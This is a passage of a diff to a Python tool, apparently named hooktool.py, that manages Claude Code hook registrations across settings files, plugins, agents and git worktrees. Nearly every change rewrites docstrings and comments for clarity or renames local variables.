         return self.newline + line[: skip_over(line, 0, " \t")]
 
     def without(self, keys: Keys) -> Document:
-        """Remove a member: the inverse of `with_member`."""
-        holder = self.span(keys[:-1])
+        """Return a new document without the JSON member at `keys`. This undoes `with_member`."""
+        container = self.span(keys[:-1])
         removed = self.members(keys[:-1])[keys[-1]]
-        siblings = list(members(self.text, holder.start))
+        siblings = list(members(self.text, container.start))
         earlier = [member for member in siblings if member.start < removed.start]
+        # Remove the separating comma too: the one before the member, or else the one after it.
         if earlier:
             return self.spliced(Edit(earlier[-1].end, removed.end, ""))
         if len(siblings) > 1:
             return self.spliced(Edit(removed.start, siblings[1].start, ""))
-        return self.spliced(Edit(holder.inner, holder.end - 1, ""))
+        return self.spliced(Edit(container.inner, container.end - 1, ""))
 
 
 def value_at(value: Any, keys: Keys) -> Any:
+    """Follow a path of keys and indexes: ("a", 0) gives value["a"][0]. A missing key gives None."""
     for key in keys:
         value = value[key] if isinstance(key, int) else dig(value, key)
     return value
@@ -6481,10 +7067,11 @@ def read_document(path: Path) -> Document:
 
 
 def add_registration(document: Document, new: Registration, found_empty: Json) -> Document:
-    """Add a hook, and note in `found_empty` what was empty before, so that removal can be exact.
+    """Return the document with a hook added, in a matcher group of its own.
 
-    That maps a place to its text, as in {"hooks/Stop": "[ ]"}. Under "file" it has the text of a
-    blank file, or None for a missing one.
+    `found_empty` is updated with the original text of whatever was empty before, so that
+    `remove_handler` can restore that text exactly. It maps a path of keys to the text, as in
+    {"hooks/Stop": "[ ]"}. The key "file" has the text of a blank file, or None for a missing file.
     """
     if document.is_blank:
         found_empty["file"] = None if document.raw is None else document.text
@@ -6503,7 +7090,7 @@ def add_registration(document: Document, new: Registration, found_empty: Json) -
 def add_member(
     document: Document, keys: Keys, key: str | None, value: Any, found_empty: Json
 ) -> Document:
-    """Add to an object or a list. If it was empty, note how that was written."""
+    """Like `Document.with_member`, but save an empty container's text in `found_empty` first."""
     if not isinstance(document.get(keys), dict if key else list):
         place = f"{tilde_path(document.path)}:{document.line(keys)}"
         raise ExpectedError(f"{place}: {'.'.join(keys)} has the wrong type; see `doctor`")
@@ -6514,7 +7101,7 @@ def add_member(
 
 
 def add_entry(document: Document, key: str, entry: Json) -> Document:
-    """Add an entry to a list at the top of a file. Neither need exist yet."""
+    """Append an entry to the top-level list `key`, creating the list and the file as needed."""
     if document.is_blank:
         document = document.spliced(Edit(0, len(document.text), "{}\n"))
     if key in document.data:
@@ -6523,20 +7110,24 @@ def add_entry(document: Document, key: str, entry: Json) -> Document:
 
 
 def remove_handler(document: Document, keys: Keys, found_empty: Json) -> Document:
-    """Remove a handler, and each container that held nothing else and was not there before."""
+    """Remove a handler, and any container that this leaves empty and that we had created.
+
+    `keys` is ("hooks", event, group index, "hooks", handler index). For `found_empty`, see
+    `add_registration`.
+    """
 
     def is_only_member(keys: Keys) -> bool:
         return len(document.get(keys[:-1])) == 1
 
     if is_only_member(keys):
-        keys = keys[:3]  # its group
+        keys = keys[:3]  # remove the handler's whole matcher group
         while len(keys) > 1 and is_only_member(keys) and "/".join(keys[:-1]) not in found_empty:
             keys = keys[:-1]
     return restore_empty(document.without(keys), keys[:-1], found_empty)
 
 
 def restore_empty(document: Document, holder: Keys, found_empty: Json) -> Document:
-    """Give a container that is empty again, or the file, the spelling that it had."""
+    """After a removal, restore the original text of a container or file that is now empty."""
     if not document.data and "file" in found_empty:
         if found_empty["file"] is None:
             return Document(document.path, None)
@@ -6553,15 +7144,20 @@ def restore_empty(document: Document, holder: Keys, found_empty: Json) -> Docume
 
 PROJECT_KINDS = [kind for kind in SOURCE_KINDS if PROJECT in kind.homes]
 
+# The files in .claude that are never committed, such as settings.local.json.
 PRIVATE_FILES = [kind.files[0] for kind in PROJECT_KINDS if kind.private]
 
 
 @dataclass(frozen=True)
 class Project:
-    """A folder with hooks of its own. The user's scope is the project with no root."""
+    """A folder that can have its own hooks.
+
+    The user scope (~/.claude) is represented by USER_SCOPE, the one project whose `root` is None.
+    So `if project.root` asks whether this is a real project.
+    """
 
     root: Path | None = field(compare=False)
-    name: str = field(init=False)  # what is compared and hashed: paths are slow at both
+    name: str = field(init=False)  # compared and hashed in place of `root`, as Path is slow
 
     def __post_init__(self) -> None:
         object.__setattr__(self, "name", tilde_path(self.root) if self.root else "user")
@@ -6584,7 +7180,7 @@ class Project:
 
     @cached_property
     def state_key(self) -> str:
-        """What state.json calls it."""
+        """The key of this project's notes in state.json."""
         return str(self.root or f"user:{self.folder}")
 
     @cached_property
@@ -6599,13 +7195,14 @@ class Project:
 
     @property
     def pinned_copy(self) -> Path:
-        """The hooktool.py that applies this place's rules."""
+        """The path of the copy of hooktool.py that applies this project's rules."""
         if self.root:
             return self.root / PROJECT_COPY
         return Path(our_path("hooktool.py"))
 
     @cached_property
     def tag(self) -> str | None:
+        """The project's name in the log, or None for the user scope."""
         return project_tag(str(self.root)) if self.root else None
 
     @cached_property
@@ -6614,7 +7211,10 @@ class Project:
 
     @cached_property
     def repository(self) -> Project:
-        """The main checkout, whose local settings load here too."""
+        """The main checkout of this project's git repository, or the project itself outside git.
+
+        Claude Code loads the main checkout's settings.local.json everywhere in the repository.
+        """
         checkout = self.root and git_checkout(self.root)
         if checkout:
             return Project(Path(main_checkout(checkout)))
@@ -6622,14 +7222,14 @@ class Project:
 
     def worktrees(self) -> list[Project]:
         """List the linked worktrees of a main checkout."""
-        found = []
+        worktrees = []
         for name in names_in(f"{self.root}/.git/worktrees"):
-            folder = f"{self.root}/.git/worktrees/{name}"
-            dot_git = read_git_file(f"{folder}/gitdir")  # the path of the worktree's .git file
-            checkout = parent(join_path(folder, dot_git))
+            metadata = f"{self.root}/.git/worktrees/{name}"
+            dot_git = read_git_file(f"{metadata}/gitdir")  # the path of the worktree's .git file
+            checkout = parent(join_path(metadata, dot_git))
             if exists(f"{checkout}/.git"):
-                found.append(Project(Path(real_path(checkout))))
-        return found
+                worktrees.append(Project(Path(real_path(checkout))))
+        return worktrees
 
     @cached_property
     def is_home(self) -> bool:
@@ -6637,23 +7237,29 @@ class Project:
 
     @cached_property
     def shares_user_folder(self) -> bool:
-        """Whether its settings.json is the user's, as at home or in a dotfiles folder."""
-        users = real_path(f"{config_dir()}/settings.json")
-        return bool(self.root) and real_path(str(self.settings_path)) == users
+        """Whether this project's settings.json is the user settings file.
+
+        That is so for the home directory, and for a dotfiles folder that ~/.claude links to.
+        """
+        user_settings = real_path(f"{config_dir()}/settings.json")
+        return bool(self.root) and real_path(str(self.settings_path)) == user_settings
 
     @property
     def stands_for_user(self) -> bool:
-        """Whether this project holds the user's settings file itself, not just a link to it."""
-        holds_them = is_inside(real_path(str(self.settings_path)), str(self.root))
-        return self.shares_user_folder and (self.is_home or holds_them)
+        """Whether this project contains the user settings file itself, not just a link to it.
+
+        Naming such a project on the command line also selects the user scope.
+        """
+        contains_settings = is_inside(real_path(str(self.settings_path)), str(self.root))
+        return self.shares_user_folder and (self.is_home or contains_settings)
 
     @property
     def can_have_rules(self) -> bool:
-        """Whether its hooktool.json and its hooks folder are its own, and not the user's."""
+        """Whether the project's hooktool.json and hooks folder are separate from the user's."""
         return not (self.is_home or self.shares_user_folder)
 
     def destination(self, path: Path) -> Path:
-        """Return the real file that a write to `path` must replace, or refuse the write."""
+        """Resolve symlinks in `path`, and return the file to write. Raise if writing is unsafe."""
         real = Path(real_path(str(path)))
         if self.root and not real.is_relative_to(self.root):
             cause = f"{tilde_path(path)} leads outside the project, to {tilde_path(real)}"
@@ -6679,10 +7285,10 @@ def require_writable(path: Path) -> None:
 
 
 def holds_hooks(folder: str) -> bool:
-    """Whether a folder's .claude has a place for hooks or rules: settings.json or agents/, say."""
+    """Whether a folder's .claude has anything that can hold hooks or rules, such as agents/."""
     dot_claude = f"{folder}/.claude"
     if os.path.isdir(dot_claude) and not os.access(dot_claude, os.X_OK):
-        return True  # we cannot look inside, so it may
+        return True  # we cannot look inside, so assume that it does
     names = ["hooktool.json"]
     for kind in PROJECT_KINDS:
         names += [pattern.partition("/")[0] for pattern in kind.files]
@@ -6694,6 +7300,7 @@ def is_plugin(folder: str) -> bool:
 
 
 def folder_at(path: str) -> str:
+    """Return the real path of a folder. Raise ExpectedError if there is no such folder."""
     with contextlib.suppress(FileNotFoundError):  # the working directory may have been deleted
         if os.path.isdir(path):
             return real_path(path)
@@ -6701,7 +7308,7 @@ def folder_at(path: str) -> str:
 
 
 def project_at(path: str, exact: bool = False) -> Project:
-    """Return the project that a folder is, or lies in."""
+    """Return the project that contains a folder. With `exact`, the folder itself is the root."""
     folder = folder_at(path)
     if exact or holds_hooks(folder):
         return Project(Path(folder))
@@ -6744,14 +7351,14 @@ def folders_with(marks: Sequence[str], top: str, skipped: Counter[str]) -> Itera
 
 
 def is_only_the_users(project: Project) -> bool:
-    """Whether a folder looks like a project only because it has the user's own settings."""
+    """Whether a folder looks like a project only because its settings.json is the user's."""
     if not project.shares_user_folder:
         return False
     return project.is_home or not any(exists(f"{project.folder}/{name}") for name in PRIVATE_FILES)
 
 
 def short_names(projects: list[Project]) -> dict[Project, str]:
-    """Name each project by the shortest end of its path that no other project has.
+    """Name each project by the shortest suffix of its path that is unique.
 
     ~/work/api, ~/play/api, ~/work/site -> work/api, play/api, site
     """
@@ -6759,16 +7366,19 @@ def short_names(projects: list[Project]) -> dict[Project, str]:
     ambiguous = projects
     depth = 1
     while ambiguous:
-        ends = {project: "/".join(project.name.split("/")[-depth:]) for project in ambiguous}
-        names.update(ends)
-        uses = Counter(ends.values())
-        ambiguous = [project for project, end in ends.items() if uses[end] > 1]
+        suffixes = {project: "/".join(project.name.split("/")[-depth:]) for project in ambiguous}
+        names.update(suffixes)
+        counts = Counter(suffixes.values())
+        ambiguous = [project for project, end in suffixes.items() if counts[end] > 1]
         depth += 1
     return names
 
 
 def scan(top: str, with_plugins: bool = False) -> list[Project]:
-    """Find the projects under a folder, and perhaps plugins' sources. Say what was passed over."""
+    """Return the projects under a folder, and warn about the subfolders that were skipped.
+
+    With `with_plugins`, a folder that holds a plugin's source counts as a project too.
+    """
     skipped: Counter[str] = Counter()
     projects = []
     for root in unique(folders_with((".claude", ".claude-plugin"), folder_at(top), skipped)):
@@ -6784,19 +7394,24 @@ def scan(top: str, with_plugins: bool = False) -> list[Project]:
 
 @cache
 def client_projects() -> Json:
-    """Map each folder that the client has been started in to what it remembers of it."""
+    """Return Claude Code's record of each folder it has been started in, by path."""
     folder = getenv("CLAUDE_CONFIG_DIR") or getenv("HOME")
     return as_dict(read_json(f"{folder}/.claude.json").get("projects"))
 
 
 @cache
 def latest_client() -> tuple[int, ...]:
-    """Return the version of the client that started us, or else that last wrote a transcript."""
+    """Return Claude Code's version, such as (2, 1, 358), or () if it is unknown.
+
+    If Claude Code started this process, the version is in the environment. Otherwise it is read
+    from the newest transcripts.
+    """
     if version := client_version(getenv("AI_AGENT")):
         return version
     folders = sorted(Path(config_dir()).glob("projects/*"), key=changed_at, reverse=True)
-    sessions = chain.from_iterable(folder.glob("*.jsonl") for folder in folders[:10])
-    for path in sorted(sessions, key=changed_at, reverse=True)[:5]:
+    # To stay fast, look only at the 5 newest transcripts of the 10 most recently changed projects.
+    transcripts = chain.from_iterable(folder.glob("*.jsonl") for folder in folders[:10])
+    for path in sorted(transcripts, key=changed_at, reverse=True)[:5]:
         for line in reversed(last_lines(path)):
             if version := client_version(str(dig(json_or_none(line), "version"))):
                 return version
@@ -6804,7 +7419,7 @@ def latest_client() -> tuple[int, ...]:
 
 
 def last_lines(path: Path) -> list[str]:
-    """Return the lines in a file's last 256 KB. The first may lack its beginning."""
+    """Return the lines in a file's last 256 KB. The first line may be cut off at its start."""
     try:
         with open(open_regular(str(path), os.O_RDONLY), "rb") as file:
             file.seek(max(0, path.stat().st_size - (1 << 18)))
@@ -6820,10 +7435,11 @@ def last_lines(path: Path) -> list[str]:
 OUR_HOOK = re.compile(  # matches the commands of hooktool's own hooks, in any release
     r"python3 -I -S (?:-c '[^']*' )?\S+/hooktool\.py (check|watch) \S+ \|\| "
 )
+# A command that calls hooktool's launcher, `hooktool run` or `hooktool check`.
 CALLS_HOOKTOOL = re.compile(r"hooktool/run\b|\bhooktool(\.pyz?)?[\"']? +(run|check)\b")
 OUR_NAMES = {"check": "(rules)", "watch": "(watch)"}
 GENERIC_PROGRAMS = """[ [[ awk bash case cat grep head jq node python python3 read sed sh test tr
-    xargs""".split()  # these would not tell one hook from another
+    xargs""".split()  # too common to serve as the name of a hook
 # Letters joined by a little punctuation, and no digits: "Checking", "don't", ".env", "src/app:".
 PLAIN_WORD = re.compile(r"\.?[^\W\d_]{1,20}([-'./][^\W\d_]{1,20})*[,:]?")
 cached_accepts = cache(accepts)
@@ -6831,7 +7447,7 @@ cached_name = cache(hook_name)
 
 
 class ExecForm(Form):
-    """A program and its `args`, which the client starts with no shell."""
+    """A handler with `args`: Claude Code starts the program directly, without a shell."""
 
     obstacle = "exec form (args)"
 
@@ -6839,7 +7455,7 @@ class ExecForm(Form):
         super().__init__(program)
         self.words = list(map(str, [program, *args]))
         line = shlex.join(self.words).encode(errors="replace").decode()
-        # The client fills in these two, and no other variable. So each is taken out of the single
+        # Claude Code expands these two variables and no others, so move them out of the single
         # quotes: '${CLAUDE_PROJECT_DIR}/x' -> ''"${CLAUDE_PROJECT_DIR}"'/x'
         self.shell_text = re.sub(r"\$\{CLAUDE_(PROJECT_DIR|PLUGIN_ROOT)\}", "'\"\\g<0>\"'", line)
 
@@ -6851,6 +7467,7 @@ class ExecForm(Form):
 
 
 def form_of(handler: Json) -> Form:
+    """Return the Form of a handler's command. It is empty if the handler has no command."""
     text = handler.get("command")
     if not isinstance(text, str):
         return Form("")
@@ -6865,21 +7482,27 @@ def handler_type(handler: Json) -> str:
 
 
 class HookId(NamedTuple):
-    """Which hook this is, wrapped or not. The client runs the copies of one as one."""
+    """A hook's identity, which stays the same whether or not the hook is wrapped.
+
+    Registrations with equal HookIds are copies of one hook, which Claude Code may run only once.
+    """
 
     event: str
-    command: str  # without our line; for another type of handler, its URL, tool or prompt
+    command: str  # without the wrapper prefix; for other handler types, the URL, tool or prompt
     args: str  # the `repr` of its "args"
     condition: str  # the `repr` of its "if"
 
     @property
     def digest(self) -> str:
-        """The `id` in the log and the report. A firing knows only its command."""
+        """The `id` in the log and the report.
+
+        It covers only the command and args, since a running hook does not know the rest.
+        """
         return digest(self.command + self.args.removeprefix("None"))  # "None" if it has no args
 
 
 def placeholders(hook: Hook) -> dict[str, str]:
-    """Return the ${...} that the client fills in and exports for a plugin's or a skill's hook."""
+    """Return the ${...} variables that Claude Code sets for a plugin's or a skill's hook."""
     values = {"CLAUDE_PLUGIN_ROOT": str(hook.plugin_root)} if hook.plugin_root else {}
     if hook.source.plugin:
         name = re.sub(r"[^\w-]", "-", hook.source.plugin.full_name)
@@ -6895,14 +7518,14 @@ class Entry:
     id = digest("")
     event = "?"
     matcher = ""
-    flaw: Flaw | None = None  # why the client passes over it
+    flaw: Flaw | None = None  # why Claude Code ignores this entry, if it does
 
     def __init__(self, project: Project, scope: str, document: Document, keys: Keys) -> None:
         self.project = project
         self.scope = scope
         self.document = document
         self.path = document.path
-        self.keys = keys
+        self.keys = keys  # the path to this entry in the document
         self.handler: Json = {}  # a hook's or a rule's fields
 
     @property
@@ -6915,6 +7538,7 @@ class Entry:
 
     @property
     def plain_name(self) -> str:
+        """The name in the log. Only a Hook may have a different `name` for display."""
         return self.name
 
     @property
@@ -6924,6 +7548,8 @@ class Entry:
 
 
 class UnreadableFile(Entry):
+    """A source that could not be read or parsed. It is reported in place of its hooks."""
+
     type = "file"
 
     def __init__(self, source: Source) -> None:
@@ -6933,24 +7559,27 @@ class UnreadableFile(Entry):
 
 
 class Runnable(Entry):
-    """What hooks and rules share: occasions, and perhaps a command."""
+    """The base class of Hook and Rule: an entry with a matcher and, optionally, a command."""
 
     form: Form
-    command_keys: Keys
+    command_keys: Keys  # the path to the command in the document
     is_editable = True
-    is_read_by_sh = True  # whether its text can be read as shell words
-    agent: str | None = None  # the only agent that it is active in
+    is_read_by_sh = True  # whether the command can be parsed as POSIX shell words
+    agent: str | None = None  # for a hook in an agent's frontmatter, that agent's name
     plugin_root: Path | None = None
 
     def accepts(self, subject: str | None) -> bool:
+        """Whether the matcher fits an occasion's subject, such as a tool name."""
         return cached_accepts(self.event, self.matcher, subject)
 
     def loads_in(self, project: Project) -> bool:
+        """Whether this entry's scope covers a session started in `project`."""
         return self.project in (USER_SCOPE, project)
 
     def judge(self, result: Result) -> Verdict:
+        """Return what Claude Code makes of this entry's exit code and output."""
         handler = self.handler
-        if "onFailure" in handler:
+        if "onFailure" in handler:  # older versions of Claude Code ignore this field
             handler = as_read_by(latest_client(), handler)
         return judge(self.event, handler, result)
 
@@ -6968,7 +7597,7 @@ class Runnable(Entry):
 
 
 class Rule(Runnable):
-    """A rule in a hooktool.json. The rules hook applies it."""
+    """A rule in a hooktool.json. It is applied by our rules hook, not by Claude Code itself."""
 
     type = "rule"
     event = "PreToolUse"
@@ -6977,6 +7606,7 @@ class Rule(Runnable):
         super().__init__(project, project.scope, document, ("rules", index))
         self.handler = fields
         self.name = fields["name"][:200]
+        # A rule has the id of the rules hook that applies it.
         self.id = RULES_HOOK_IDS[self.scope]
         self.matcher = rule_tools(fields)
         self.form = ShellForm(fields.get("run", ""))
@@ -6987,7 +7617,7 @@ class Rule(Runnable):
 
 
 class Hook(Runnable):
-    """A handler, as one source registers it."""
+    """One handler as registered in one source, with its event and matcher."""
 
     def __init__(self, source: Source, registration: Registration) -> None:
         keys = source.keys_in_file(registration.keys)
@@ -7004,13 +7634,15 @@ class Hook(Runnable):
         self.type = handler_type(self.handler)
         if source.kind.active == IN_ITS_AGENT:
             self.agent = source.name
+        # Claude Code runs a Stop hook in an agent's frontmatter on SubagentStop.
         if self.agent and self.event == "Stop":
             self.event = "SubagentStop"
-        found = OUR_HOOK.search(self.form.command)
-        self.role = found[1] if found else None  # "check" or "watch", if it is our own
-        self.is_ours = bool(found)
+        our_hook = OUR_HOOK.search(self.form.command)
+        self.role = our_hook[1] if our_hook else None  # "check" or "watch" for our own hooks
+        self.is_ours = bool(our_hook)
         self.is_read_by_sh = self.type == "command" and not (self.is_ours or self.is_powershell)
         self.identity = self.identify()
+        # The rules hook has a fixed id, so that the id is the same in every release.
         self.id = RULES_HOOK_IDS.get(rules_scope(self.identity.command)) or self.identity.digest
 
     def identify(self) -> HookId:
@@ -7032,7 +7664,7 @@ class Hook(Runnable):
 
     @cached_property
     def name(self) -> str:  # type: ignore[override]
-        """The name for people. A hook without a script gets one that tells it from the others."""
+        """The display name: `plain_name`, made more specific if that is generic or ambiguous."""
         plain = self.plain_name
         if not self.is_read_by_sh or plain.endswith(SCRIPT_SUFFIXES):
             return plain
@@ -7045,7 +7677,7 @@ class Hook(Runnable):
     def stated_name(self) -> str:
         """Return the hook's status message, or else the comment that opens its command, or "".
 
-        Only a few plain words will do, since any other text might hold a secret.
+        Only a few plain words are accepted, since any other text might contain a secret.
         """
         first_line = self.form.command.lstrip().partition("\n")[0]
         comment = first_line[1:] if first_line.startswith("#") else ""
@@ -7076,11 +7708,11 @@ class Hook(Runnable):
 
     @property
     def can_refuse(self) -> bool:
-        """Whether the client would let this hook refuse a call. `is_guard` asks if it tries to."""
+        """Whether Claude Code would let this hook refuse a call. See also `is_guard`."""
         return self.event in GUARD_EVENTS and not self.is_ours and not self.is_background
 
     def why_unwrappable(self) -> str | None:
-        """Say why our prefix cannot be put in front of this hook, if it cannot."""
+        """Return why the wrapper prefix cannot be added to this hook, or None."""
         if not self.is_editable:
             if self.source.plugin:
                 return "plugin hook"
@@ -7091,6 +7723,7 @@ class Hook(Runnable):
             return self.form.obstacle
         if self.is_powershell:
             return "PowerShell hook"
+        # Every line is blank or a comment.
         if all(line.strip()[:1] in ("", "#") for line in self.form.command.split("\n")):
             return "no command"
         if not self.is_ours and CALLS_HOOKTOOL.search(self.form.command):
@@ -7103,7 +7736,8 @@ class Hook(Runnable):
         return super().loads_in(project)
 
     def overlaps(self, other: Hook) -> bool:
-        """Whether one occasion can run both."""
+        """Whether one occasion can run both hooks. The caller must check that the events match."""
+        # Hooks in different agents' files never run together.
         if self.agent and other.agent and self.source is not other.source:
             return False
         if self.excludes(other) or other.excludes(self):
@@ -7111,8 +7745,8 @@ class Hook(Runnable):
         return self.loads_in(other.project) or other.loads_in(self.project)
 
     def excludes(self, other: Hook) -> bool:
-        """Whether its matcher is a list of names, none of which the other accepts."""
-        if not subject_field(self.event):  # such an event has nothing to match
+        """Whether this hook's matcher lists exact names, none of which `other` accepts."""
+        if not subject_field(self.event):  # this event ignores matchers
             return False
         names = exact_names(self.matcher)
         if not names:
@@ -7128,6 +7762,8 @@ if sys.platform == "darwin":
 
 
 class Plugin(NamedTuple):
+    """A Claude Code plugin: its name, its marketplace's name, and the folder it loads from."""
+
     name: str
     market: str
     folder: Path
@@ -7142,17 +7778,17 @@ class Plugin(NamedTuple):
 
 
 class SourceFile(NamedTuple):
-    """Where a source is, before it has been read."""
+    """The location of a Source that has not been read yet. The file need not exist."""
 
     kind: SourceKind
     path: Path
-    name: str = ""  # the part of its path that the kind's pattern leaves open
+    name: str = ""  # the part of the path that the wildcards of the kind's pattern match
     plugin: Plugin | None = None
-    at: Keys = ("hooks",)  # where its hooks lie
+    at: Keys = ("hooks",)  # the path to the hooks object within the file
 
 
 class Source:
-    """One file that can register hooks, as the client reads it."""
+    """The hooks and flaws of one file that can register hooks, as Claude Code reads it."""
 
     def __init__(self, project: Project, file: SourceFile, document: Document) -> None:
         self.project = project
@@ -7165,10 +7801,12 @@ class Source:
         self.scope = f"{self.kind.scope}:{self.name}" if self.name else self.kind.scope
         if self.lacks_hooks_key():
             self.at = ()
+        # The file's hooks object: {event: [matcher group, ...]}.
         self.declared = {} if self.document.error else self.document.get(self.at)
         self.flaws = list(self.find_flaws())
         self.ignored = next((flaw for flaw in self.flaws if flaw.code == "ignored-file"), None)
-        self.hooks = [Hook(self, each) for each in registrations_in({"hooks": self.declared})]
+        registrations = registrations_in({"hooks": self.declared})
+        self.hooks = [Hook(self, registration) for registration in registrations]
         self.entries: Sequence[Entry] = self.hooks
         if self.document.error:
             self.entries = [UnreadableFile(self)]
@@ -7185,12 +7823,15 @@ class Source:
         return self.document.path
 
     def lacks_hooks_key(self) -> bool:
-        """Whether it is a plugin's file with its events at the top."""
+        """Whether this is a plugin's file that has its events at the top level, by mistake."""
         data = self.document.data
         return self.kind.name == "plugin" and "hooks" not in data and bool(EVENTS & data.keys())
 
     def own_name(self, file: SourceFile) -> str:
-        """Return the name of its plugin, agent or skill, as the client gives it."""
+        """Return Claude Code's name for the plugin, agent or skill, or "" for a settings file.
+
+        A plugin's agent or skill is named "plugin:name".
+        """
         parts = []
         if file.plugin:
             parts.append(file.plugin.name)
@@ -7202,11 +7843,12 @@ class Source:
 
     @property
     def settings(self) -> Json:
+        """The file's settings, or {} if Claude Code ignores the whole file."""
         return {} if self.ignored else self.document.data
 
     @property
     def plugin_root(self) -> Path | None:
-        """What the client sets CLAUDE_PLUGIN_ROOT to."""
+        """The value of CLAUDE_PLUGIN_ROOT for this file's hooks: the plugin or skill folder."""
         if self.plugin:
             return self.plugin.folder
         if self.kind.has_root:
@@ -7214,13 +7856,14 @@ class Source:
         return None
 
     def find_flaws(self) -> Iterator[Flaw]:
+        """Yield the mistakes that make Claude Code ignore this file or some of its hooks."""
         data = self.document.data
         if error := self.document.error:
             code = "ignored-file" if error.is_invalid_json else "unreadable-file"
             yield Flaw(code, (), error.cause)
         if self.kind.is_frontmatter and not data.get("hooks"):
             return
-        if not self.at:
+        if not self.at:  # see `lacks_hooks_key`
             yield Flaw("ignored-file", (), 'its events are not under a "hooks" key')
         elif self.at[0] in data:
             for flaw in hook_flaws(self.declared):
@@ -7228,6 +7871,7 @@ class Source:
         yield from self.flaws_of_its_kind()
 
     def flaws_of_its_kind(self) -> Iterator[Flaw]:
+        """Yield the flaws that only an agent file, or only a settings file, can have."""
         if self.kind.active == IN_ITS_AGENT:
             yield from self.agent_flaws()
         if self.kind.is_settings and self.kind.editable:
@@ -7249,17 +7893,17 @@ class Source:
 
     @cached_property
     def ids_by_name(self) -> dict[tuple[str, str], set[str]]:
-        """The ids of the hooks that share an event and a plain name."""
-        found = defaultdict(set)
+        """Map (event, plain name) to the ids of this file's hooks, to detect ambiguous names."""
+        ids = defaultdict(set)
         for hook in self.hooks:
-            found[hook.event, hook.plain_name].add(hook.id)
-        return found
+            ids[hook.event, hook.plain_name].add(hook.id)
+        return ids
 
     def flaw_at(self, keys: Keys) -> Flaw | None:
-        """Return the flaw that affects the value at `keys`.
+        """Return the flaw that affects the value at `keys`, or None.
 
-        A flaw that makes the client ignore the whole file comes first. Otherwise it is the value's
-        own, or that of the nearest value around it.
+        A flaw that makes Claude Code ignore the whole file takes priority. Next comes a flaw in the
+        value itself, and then a flaw in the nearest enclosing value.
         """
         if self.ignored:
             return self.ignored
@@ -7272,6 +7916,7 @@ cached_source = cache(Source)  # a plan asks for the same document several times
 
 
 def read_source(project: Project, file: SourceFile, read: Reader) -> Source:
+    """Read a source. An I/O error is not raised, but becomes a flaw of the source."""
     try:
         document = read(file.path)
     except OSError as error:
@@ -7286,9 +7931,9 @@ def unreadable(error: OSError) -> str:
 def files_in(
     folder: Path, kinds: Iterable[SourceKind], plugin: Plugin | None = None
 ) -> Iterator[SourceFile]:
-    """Yield a folder's files of these kinds, each named by what the pattern's stars stand for.
+    """Yield a folder's files of these kinds, each named by the part that the wildcards match.
 
-    By the pattern commands/**/*.md, the file commands/git/push.md is named "git:push".
+    With the pattern commands/**/*.md, the file commands/git/push.md is named "git:push".
     """
     for kind in kinds:
         pattern = kind.files[0]
@@ -7300,18 +7945,22 @@ def files_in(
 
 
 def kinds_at(home: str) -> list[SourceKind]:
+    """List the kinds of source that a home can have: MACHINE, USER, PROJECT or PLUGIN."""
     return [kind for kind in SOURCE_KINDS if home in kind.homes]
 
 
 def own_kinds(project: Project) -> list[SourceKind]:
-    if not project.root:
+    """List the kinds of source in a project's .claude folder that belong to that project."""
+    is_user_scope = not project.root
+    if is_user_scope:
         return kinds_at(USER)
-    if project.shares_user_folder:
+    if project.shares_user_folder:  # leave out the files that the user scope already has
         return [kind for kind in PROJECT_KINDS if not kind.names_a_users_file()]
     return PROJECT_KINDS
 
 
 def own_files(project: Project) -> list[SourceFile]:
+    """List the source files in a project's .claude folder, not counting plugins."""
     return list(files_in(project.folder, own_kinds(project)))
 
 
@@ -7320,7 +7969,10 @@ def own_settings(project: Project) -> list[SourceFile]:
 
 
 class RulesFile:
-    """A hooktool.json: its `config` and `rules`, or else the `error` in it."""
+    """A project's hooktool.json: its `config` and `rules`, or its `error` if it is invalid.
+
+    If there is no such file, all three are empty.
+    """
 
     def __init__(self, project: Project) -> None:
         self.config: Config | None = None
@@ -7341,7 +7993,7 @@ class RulesFile:
 
 # --- Plugins ---
 
-# The market of a plugin that lies among the skills, and is on unless switched off.
+# The marketplace name for a plugin found in .claude/skills. Such a plugin is enabled by default.
 SKILLS_MARKET = "skills-dir"
 KINDS_BY_NAME = {kind.name: kind for kind in SOURCE_KINDS}
 
@@ -7349,18 +8001,18 @@ KINDS_BY_NAME = {kind.name: kind for kind in SOURCE_KINDS}
 class Listing(NamedTuple):
     """A plugin's entry in its marketplace."""
 
-    path: Path
-    keys: Keys
+    path: Path  # of marketplace.json
+    keys: Keys  # the path to the entry within that file
     fields: Json
-    is_local: bool
+    is_local: bool  # whether the marketplace is a local directory
 
 
 @cache
 def marketplace(market: str) -> dict[str, Listing]:
     """Map each plugin's name in a marketplace to its entry there."""
-    known = as_dict(read_json(USER_SCOPE.folder / "plugins/known_marketplaces.json").get(market))
-    is_local = dig(known, "source", "source") == "directory"
-    folder = dig(known, "source", "path") if is_local else known.get("installLocation")
+    record = as_dict(read_json(USER_SCOPE.folder / "plugins/known_marketplaces.json").get(market))
+    is_local = dig(record, "source", "source") == "directory"
+    folder = dig(record, "source", "path") if is_local else record.get("installLocation")
     if not folder:
         return {}
     path = Path(str(folder), ".claude-plugin/marketplace.json")
@@ -7372,13 +8024,17 @@ def marketplace(market: str) -> dict[str, Listing]:
 
 
 def one_or_many(value: Any) -> list[Any]:
+    """Normalize a JSON field that may be a list, a single value or absent to a list."""
     if isinstance(value, list):
         return value
     return [value] if value else []
 
 
 def find_plugin(full_name: str, project: Project) -> Plugin | None:
-    """Find a plugin's folder. Of several installs, prefer this project's, then the user's."""
+    """Locate the plugin "name@marketplace", or return None if it is not installed.
+
+    Of several installs, prefer the one for this project, and then the one for the user scope.
+    """
 
     def preference(install: Json) -> tuple[bool, bool]:
         return install.get("projectPath") == str(project.root), install.get("scope") == "user"
@@ -7386,10 +8042,11 @@ def find_plugin(full_name: str, project: Project) -> Plugin | None:
     name, _, market = full_name.partition("@")
     listing = marketplace(market).get(name)
     if listing and listing.is_local and isinstance(source := listing.fields.get("source"), str):
-        market_folder = listing.path.parent.parent  # it loads from here, not from the cache
+        # Claude Code loads a local marketplace's plugin in place, not from the plugin cache.
+        market_folder = listing.path.parent.parent
         return Plugin(name, market, market_folder / source)
-    known = read_json(USER_SCOPE.folder / "plugins/installed_plugins.json")
-    installs = one_or_many(dig(known, "plugins", full_name))
+    installed = read_json(USER_SCOPE.folder / "plugins/installed_plugins.json")
+    installs = one_or_many(dig(installed, "plugins", full_name))
     usable = [install for install in installs if isinstance(dig(install, "installPath"), str)]
     if not usable:
         return None
@@ -7398,7 +8055,8 @@ def find_plugin(full_name: str, project: Project) -> Plugin | None:
 
 
 def plugins_among_skills(project: Project) -> Iterator[Plugin]:
-    if project.shares_user_folder:
